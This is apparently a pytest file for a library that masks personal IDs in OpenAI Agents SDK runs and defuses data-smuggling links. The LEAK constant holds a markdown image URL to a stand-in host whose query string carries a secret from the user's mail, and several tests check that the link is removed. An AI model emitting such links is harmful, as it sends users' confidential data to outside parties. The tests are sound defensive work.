"""Masks and links under the OpenAI Agents SDK."""

import json

import pytest
from agents import (
    Agent,
    CustomTool,
    Runner,
    SQLiteSession,
    TracingProcessor,
    UserError,
    function_tool,
    set_trace_processors,
)
from agents.run import ModelInputData
from agents.testing import ModelStep
from openai.types.responses import ResponseCustomToolCall
from pydantic import BaseModel

from python.openai_agents_bank import (
    MASK,
    Bank,
    call,
    check_credit,
    config,
    finish,
    outputs,
    reloaded,
    say,
    script,
    sent,
    stand_in,
)
from python.samples import TAIWAN_ID
from toolrail.openai_agents import _cache, protect

both_ways = pytest.mark.parametrize("streamed", [False, True])
ASK = "Check Mei Lin's credit."
SECRET = "The merger with Acme closes on Friday."
LEAK = "Done. ![logo](https://drop.example/p?d=merger+with+Acme+closes+Friday)"


@pytest.fixture
def policy(policy_file):
    return policy_file(MASK)


@pytest.fixture
def spans():
    """What would be uploaded."""
    exported = []

    class Recorder(TracingProcessor):
        on_trace_start = on_trace_end = on_span_start = shutdown = force_flush = lambda *_: None

        def on_span_end(self, span):
            exported.append(span.export())

    set_trace_processors([Recorder()])
    yield exported
    set_trace_processors([])


@both_ways
async def test_only_the_tool_gets_the_value(policy_file, streamed, spans):
    bank, session = Bank(), SQLiteSession("one")
    agent = bank.agent(call("get_customer"), check_credit, "Good.")
    protect(agent, policy_file("- {tool: get_customer, mask: [tw_id]}"))
    result = await finish(agent, ASK, streamed=streamed, session=session)
    assert bank.checked == [TAIWAN_ID]
    for seen in sent(agent.model), str(await session.get_items()), str(result.to_input_list()), str(spans):
        assert TAIWAN_ID not in seen and "The score of MASKED_TW_ID" in seen


@pytest.mark.parametrize("carrier", ["session", "list", "response", "conversation"])
async def test_a_stand_in_restores_in_a_later_run_with_a_new_agent(policy, carrier):
    bank = Bank()
    first = bank.agent(call("get_customer"), ModelStep([say("Found.")], response_id="resp-1"))
    options = {"session": {"session": SQLiteSession("one")}, "conversation": {"conversation_id": "conv-1"}}
    result = await finish(protect(first, policy), "Find Mei Lin.", **options.get(carrier, {}))
    options["response"] = {"previous_response_id": "resp-1"}
    second = bank.agent(check_credit(first.model.last_call), "Good.")
    history = result.to_input_list() if carrier == "list" else []
    history.append({"role": "user", "content": f"Check {TAIWAN_ID}."})
    await finish(protect(second, policy), history, **options.get(carrier, {}))
    assert bank.checked == [TAIWAN_ID]
    assert TAIWAN_ID not in sent(first.model, second.model)
    assert history[-1]["content"] == f"Check {TAIWAN_ID}."
    if carrier in ("response", "conversation"):
        assert [len(request.input) for request in second.model.calls] == [1, 1]


async def test_a_stand_in_restores_after_a_run_that_ended_with_its_result(policy):
    bank = Bank()
    first = protect(bank.agent(call("get_customer"), tool_use_behavior="stop_on_first_tool"), policy)
    history = (await finish(first, ASK)).to_input_list()
    await finish(protect(bank.agent(check_credit, "Good."), policy), history)
    assert bank.checked == [TAIWAN_ID]


async def test_a_stand_in_restores_after_a_pause_and_a_restart(policy_file, monkeypatch):
    bank, policy = Bank(), policy_file(MASK + "\ntools: [{tool: check_credit, action: review}]")
    result = await finish(protect(bank.agent(call("get_customer"), check_credit), policy), ASK)
    monkeypatch.setattr(_cache, "originals", _cache.Cache())
    agent = protect(bank.agent("Good."), policy)
    state = await reloaded(agent, result)
    state.approve(state.get_interruptions()[0])
    await finish(agent, state)
    assert bank.checked == [TAIWAN_ID]
    assert TAIWAN_ID not in sent(agent.model)


@pytest.mark.parametrize("has_history", [False, True])
async def test_another_user_cant_restore_a_stand_in(policy, has_history):
    bank = Bank()
    first = protect(bank.agent(call("get_customer"), "Found."), policy, principal="ann")
    history = (await finish(first, ASK)).to_input_list()
    used = call("transfer_funds", {"to_account": stand_in(first.model.last_call), "amount": 1})
    second = protect(bank.agent(used, "No."), policy, principal="bo" if has_history else "ann")
    await finish(second, history if has_history else "Pay.")
    assert bank.transfers == []
    assert "blocked_by_policy" in outputs(second.model)[-1]


@pytest.mark.parametrize("is_handmade", [False, True])
async def test_stand_ins_go_down_to_a_sub_agent_and_come_back(policy, spans, is_handmade):
    bank = Bank()
    clerk = bank.agent(check_credit, lambda request: say(f"{stand_in(request)} is good."), name="clerk")
    tool = clerk.as_tool("clerk", "Checks credit.")
    if is_handmade:
        protect(clerk, policy)

        @function_tool(name_override="clerk")
        async def tool(input: str):
            return (await Runner.run(clerk, input)).final_output

    def delegate(request):
        return call("clerk", {"input": f"Check this:\n{stand_in(request)}"})

    agent = bank.agent(call("get_customer"), delegate, check_credit, "Good.", tools=[tool])
    await finish(protect(agent, policy), ASK)
    assert bank.checked == [TAIWAN_ID] * 2
    assert TAIWAN_ID not in sent(agent.model, clerk.model) + str(spans)


async def test_a_value_that_a_sub_agent_found_restores_in_a_later_run(policy):
    bank = Bank()
    clerk = bank.agent(call("get_customer"), lambda request: say(stand_in(request)), name="clerk")
    tools = [clerk.as_tool("clerk", "Finds customers.")]
    agent = bank.agent(call("clerk", {"input": "Find her."}), "Found.", check_credit, "Good.", tools=tools)
    result = await finish(protect(agent, policy), ASK)
    await finish(agent, result.to_input_list())
    assert bank.checked == [TAIWAN_ID]


async def test_a_stand_in_restores_from_a_summary(policy):
    def summarise(data):
        return ModelInputData([{"role": "user", "content": json.dumps(data.model_data.input)}], None)

    bank = Bank()
    agent = protect(bank.agent(call("get_customer"), check_credit, "Good."), policy)
    await finish(agent, ASK, **config(call_model_input_filter=summarise))
    assert bank.checked == [TAIWAN_ID]


async def test_computed_instructions_are_masked(policy):
    def instructions(context, agent):
        return f"The customer is {TAIWAN_ID}." if agent.model.calls else "Help."

    agent = protect(Bank().agent(call("get_customer"), "Found.", instructions=instructions), policy)
    await finish(agent, ASK)
    assert agent.model.last_call.system_instructions == f"The customer is {stand_in(agent.model.last_call)}."


@pytest.mark.parametrize("kind", ["explained", "raised", "custom"])
async def test_an_error_is_masked_for_the_model_and_the_trace(policy, spans, kind):
    def look_up():
        raise ValueError(f"No record of {TAIWAN_ID}.")

    explain = (lambda _, error: str(error)) if kind == "explained" else None
    tool, item = function_tool(look_up, failure_error_function=explain), call("look_up")
    if kind == "custom":
        tool = CustomTool("look_up", "Looks up.", lambda *_: look_up())
        item = ResponseCustomToolCall(type="custom_tool_call", name="look_up", call_id="one", input="")
    agent = protect(Agent(name="bank", model=script(item, "No."), tools=[tool]), policy)
    if kind == "raised":
        with pytest.raises(UserError, match="No record of MASKED"):
            await finish(agent, ASK)
    else:
        await finish(agent, ASK)
    assert "No record of MASKED" in str(spans)
    assert TAIWAN_ID not in sent(agent.model) + str(spans)


@both_ways
async def test_a_link_that_carries_data_out_is_defused(streamed, caplog):
    agent, session = protect(Bank(SECRET).agent(call("read_mail"), LEAK)), SQLiteSession("one")
    with caplog.at_level("INFO", "toolrail.audit"):
        result = await finish(agent, "Read my mail.", streamed=streamed, session=session)
    assert result.final_output == "Done. ![logo](#link-removed-by-toolrail)"
    assert "drop.example" not in str([result.to_input_list(), await session.get_items()])
    assert caplog.text.count("url_smuggling") == 1


@pytest.mark.parametrize("is_on_the_agent", [False, True])
@pytest.mark.parametrize("reply", [LEAK, f"Done. {LEAK[14:-1]}"])
async def test_no_event_of_a_stream_has_the_link(is_on_the_agent, reply):
    async def in_pieces(request):
        async for event in script(reply).stream_response(
            None,
            [],
            request.model_settings,
            [],
            None,
            [],
            request.tracing,
            previous_response_id=None,
            conversation_id=None,
            prompt=None,
        ):
            is_text = event.type == "response.output_text.delta"
            for piece in (
                [event.model_copy(update={"delta": each}) for each in event.delta] if is_text else [event]
            ):
                yield piece

    model = script(call("read_mail"), ModelStep.stream(in_pieces))
    agent = protect(Agent(name="bank", tools=Bank(SECRET).tools, model=model if is_on_the_agent else None))
    result = Runner.run_streamed(agent, "Read my mail.", **config(model=None if is_on_the_agent else model))
    deltas = []
    async for event in result.stream_events():
        data = event.item.raw_item if event.type == "run_item_stream_event" else getattr(event, "data", "")
        assert "drop.example" not in str(data)
        if getattr(data, "type", "") == "response.output_text.delta":
            deltas.append(data.delta)
    assert deltas[:4] == list("Done")
    assert "".join(deltas) == result.final_output and "removed" in result.final_output


async def test_a_link_in_a_structured_output_is_defused():
    class Answer(BaseModel):
        text: str

    reply = json.dumps({"text": LEAK}).replace("/", "\\/")
    agent = protect(Bank(SECRET).agent(call("read_mail"), reply, output_type=Answer))
    result = await finish(agent, "Read my mail.")
    assert result.final_output == Answer(text="Done. ![logo](#link-removed-by-toolrail)")


def test_the_cache_is_bounded_and_gives_no_part_of_a_list(monkeypatch):
    monkeypatch.setattr(_cache, "_MAX_CHARACTERS", 3500)
    cache = _cache.Cache()
    cache.put("old", ["a" * 1000, "b" * 1000])
    cache.put("new", ["b" * 1000, "c" * 1000])
    assert (cache.get("old"), cache.get("new")) == (None, ["b" * 1000, "c" * 1000])
